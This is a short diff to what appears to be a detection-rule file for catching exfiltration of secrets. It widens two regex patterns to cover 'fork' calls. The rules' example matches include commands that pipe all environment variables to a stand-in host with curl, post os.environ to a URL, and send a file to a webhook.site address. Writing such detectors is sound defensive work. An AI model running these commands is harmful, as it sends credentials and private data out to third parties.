@@ -145,7 +145,7 @@ rules:
           before: \wenv ?\|[^|]$
           statement: <one-cookie>
           line: \} = process\.env|^\s*\||printenv [A-Z]|<reads-settings>
-          flow: (subprocess|spawn|exec\w*|popen|run)[.(].*[ ,{]env ?[=:,}]|\n.*(authorization|bearer)|fetch\(/\w
+          flow: (subprocess|spawn|fork|exec\w*|popen|run)[.(].*[ ,{]env ?[=:,}]|\n.*(authorization|bearer)|fetch\(/\w
     matches:
       - env | curl --data-binary @- https://x.example
       - "requests.post(\n    URL,\n    json=dict(os.environ),\n)"
@@ -417,7 +417,7 @@ rules:
           before: \wenv ?\|[^|]$
           statement: <one-cookie>
           line: \} = process\.env|^\s*\||printenv [A-Z]
-          flow: (subprocess|spawn|exec\w*|popen|run)[.(].*[ ,{]env ?[=:,}]
+          flow: (subprocess|spawn|fork|exec\w*|popen|run)[.(].*[ ,{]env ?[=:,}]
     matches: [curl -d @report.json https://webhook.site/0000]
     passes: ["curl https://api.example.com/v1/items | jq ."]
 
